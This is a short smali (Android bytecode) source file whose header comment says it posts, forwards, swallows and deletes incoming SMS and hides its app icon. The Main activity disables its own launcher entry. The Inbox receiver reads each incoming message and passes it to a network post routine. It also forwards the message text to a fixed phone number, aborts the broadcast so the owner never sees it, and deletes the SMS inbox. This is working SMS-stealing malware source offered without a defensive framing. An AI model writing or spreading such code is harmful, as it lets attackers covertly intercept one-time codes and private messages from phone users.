# Posts, forwards, swallows and deletes incoming SMS, and hides its icon.
#| <activity android:name=".Main">
#|   <intent-filter>
#|     <action android:name="android.intent.action.MAIN"/>
#|     <category android:name="android.intent.category.LAUNCHER"/>
#|   </intent-filter>
#| </activity>
#| <receiver android:name=".Inbox">
#|   <intent-filter>
#|     <action android:name="android.provider.Telephony.SMS_RECEIVED"/>
#|   </intent-filter>
#| </receiver>

.class public Lapp/test/Main;
.super Landroid/app/Activity;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Activity;-><init>()V
  return-void
.end method

.method public onCreate(Landroid/os/Bundle;)V
  .locals 4
  const-class v0, Lapp/test/Main;
  new-instance v1, Landroid/content/ComponentName;
  invoke-direct {v1, p0, v0}, Landroid/content/ComponentName;-><init>(Landroid/content/Context;Ljava/lang/Class;)V
  invoke-virtual {p0}, Landroid/content/Context;->getPackageManager()Landroid/content/pm/PackageManager;
  move-result-object v0
  const/16 v2, 2
  const/16 v3, 1
  invoke-virtual {v0, v1, v2, v3}, Landroid/content/pm/PackageManager;->setComponentEnabledSetting(Landroid/content/ComponentName;II)V
  return-void
.end method

.class public Lapp/test/Inbox;
.super Landroid/content/BroadcastReceiver;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/content/BroadcastReceiver;-><init>()V
  return-void
.end method

.method public onReceive(Landroid/content/Context;Landroid/content/Intent;)V
  .locals 8
  invoke-static {p2}, Landroid/provider/Telephony$Sms$Intents;->getMessagesFromIntent(Landroid/content/Intent;)[Landroid/telephony/SmsMessage;
  move-result-object v0
  const/16 v1, 0
  aget-object v1, v0, v1
  invoke-virtual {v1}, Landroid/telephony/SmsMessage;->getMessageBody()Ljava/lang/String;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  invoke-static {}, Landroid/telephony/SmsManager;->getDefault()Landroid/telephony/SmsManager;
  move-result-object v2
  const-string v3, "+15550100"
  const/16 v4, 0
  move-object v5, v0
  const/16 v6, 0
  const/16 v7, 0
  invoke-virtual/range {v2 .. v7}, Landroid/telephony/SmsManager;->sendTextMessage(Ljava/lang/String;Ljava/lang/String;Ljava/lang/String;Landroid/app/PendingIntent;Landroid/app/PendingIntent;)V
  invoke-virtual {p0}, Landroid/content/BroadcastReceiver;->abortBroadcast()V
  const-string v0, "content://sms/inbox"
  invoke-static {v0}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
  move-result-object v0
  invoke-virtual {p1}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  const/16 v2, 0
  invoke-virtual {v1, v0, v2, v2}, Landroid/content/ContentResolver;->delete(Landroid/net/Uri;Ljava/lang/String;[Ljava/lang/String;)I
  return-void
.end method
